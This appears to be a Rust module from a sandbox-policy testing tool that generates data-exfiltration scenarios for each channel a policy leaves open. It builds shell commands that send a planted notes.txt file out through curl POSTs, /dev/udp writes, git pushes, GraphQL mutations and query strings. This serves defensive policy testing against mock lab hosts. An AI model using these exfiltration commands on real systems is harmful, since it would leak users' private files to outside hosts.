//! Generates an attack on each channel that a policy leaves open.
//!
//! Each attack sends a planted file to a host that a rule names. No real host is contacted: in the lab, the
//! stranger answers for that name.

use std::collections::{BTreeMap, BTreeSet};

use aee_lang::{Endpoint, Host, Kind, Policy, Protocol, Service, Url, Web, WebRequest};

use crate::suite::{Effect, OPEN_CHANNELS, Party, Scenario, Script, shell_quote};

const MAX_ATTACKS: usize = 200;
const MAX_REQUESTS: usize = 8;

/// Returns the attacks, and the ports on which the mock hosts must listen for them.
pub fn attacks(policy: &Policy) -> (Vec<Scenario>, Vec<u16>) {
    let mut attacks = BTreeMap::new();
    let mut ports = BTreeSet::new();
    let mut channels_per_rule = BTreeMap::<_, usize>::new();
    for channel in aee_review::channels(policy) {
        // A rule's channels come in the order of its targets.
        let index = *channels_per_rule
            .entry(std::ptr::from_ref(channel.rule))
            .and_modify(|count| *count += 1)
            .or_default();
        let attempt = match &channel.rule.kind {
            Kind::Connect { protocol, endpoints } => {
                endpoints.list.get(index).map(|endpoint| connection_attack(*protocol, endpoint.example()))
            }
            Kind::Web(web) => web.urls.list.get(index).and_then(|url| web_attack(web, url)),
            _ => None,
        };
        let Some((action, endpoint, text)) = attempt.filter(|_| channel.open) else { continue };
        if attacks.len() == MAX_ATTACKS {
            crate::say(&format!(
                "only the first {MAX_ATTACKS} open channels are attacked; `aeepc exposure` lists them all"
            ));
            break;
        }
        ports.insert(endpoint.ports.first);
        let name = format!("{action} {}", channel.to);
        let attack = Scenario {
            name: name.clone(),
            script: Script { is_python: false, text },
            tries: format!("Send a private file there, for {}", channel.receiver),
            family: OPEN_CHANNELS.to_owned(),
            reference: Some("T1567".to_owned()),
            intent: "offline".to_owned(),
            needs: vec!["curl".to_owned()],
            plant: vec!["./notes.txt".to_owned()],
            breach: Some(Effect::Reaches(
                endpoint.host.to_string().try_into().unwrap_or(Party("stranger".to_owned())),
            )),
            ..Scenario::host_only(String::new())
        };
        attacks.insert(name, attack);
    }
    (attacks.into_values().collect(), ports.into_iter().collect())
}

/// Returns the action's name, the endpoint and the script of an attack through a `connect` rule.
fn connection_attack(protocol: Protocol, endpoint: Endpoint) -> (String, Endpoint, String) {
    let host = endpoint.host.to_string();
    let port = endpoint.ports.first;
    match protocol {
        Protocol::Tcp => {
            let text =
                format!("curl -k -d @notes.txt {}", shell_quote(&format!("https://{host}:{port}/drop")));
            ("connect".to_owned(), endpoint, text)
        }
        Protocol::Udp => {
            let host = if let Host::Block(block) = &endpoint.host { block.addr().to_string() } else { host };
            (
                "connect udp".to_owned(),
                endpoint,
                format!("cat notes.txt >/dev/udp/{}/{port}; sleep 0.5", shell_quote(&host)),
            )
        }
    }
}

/// Returns the action's name, the endpoint and the script of an attack through one URL of an inspected rule.
fn web_attack(web: &Web, url: &Url) -> Option<(String, Endpoint, String)> {
    let mut examples = web.examples(url);
    examples.retain(|example| example.verb != "query");
    let commands: Vec<_> =
        examples.iter().take(MAX_REQUESTS).map(|example| request_command(web, example)).collect();
    Some((web.action(), examples.first()?.url.endpoint.clone(), commands.join("\n")))
}

/// Returns a shell command that sends `notes.txt` in a request like `example`.
fn request_command(web: &Web, example: &WebRequest) -> String {
    let url = shell_quote(&example.url.address());
    let name = example.name.as_ref().map(|name| name.text()).unwrap_or_default();
    match (web.service, example.verb) {
        (Service::GitPush, _) => format!(
            "git=(git -C \"$scratch\" -c core.compression=0 -c user.name=A -c user.email=a@lab.test)\n\
             \"${{git[@]}}\" init -q && \"${{git[@]}}\" commit -q --allow-empty -m \"$(<notes.txt)\"\n\
             \"${{git[@]}}\" push -f {url} HEAD:{}",
            shell_quote(&name)
        ),
        (Service::Graphql, _) => {
            let start = shell_quote(&format!(r#"{{"query": "mutation {{ {name}(input: {{body: \""#));
            format!(
                r#"curl -H 'Content-Type: application/json' -d {start}"$(<notes.txt)"'\"}}) {{ id }} }}"}}' {url}"#
            )
        }
        _ if let Some((url, body)) = example.post("CONTENTS") => {
            let body = body.split("CONTENTS").map(shell_quote).collect::<Vec<_>>().join("\"$(<notes.txt)\"");
            format!("curl -H 'Content-Type: application/json' -d {body} {}", shell_quote(&url))
        }
        (_, "WEBSOCKET") => format!(
            "curl --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' \\\n  \
             -H 'Sec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==' {url}\"?note=$(<notes.txt)\""
        ),
        (_, "HEAD") => format!("curl -I {url}\"?note=$(<notes.txt)\""),
        (_, method) => format!("curl -X {method} {url}\"?note=$(<notes.txt)\""),
    }
}
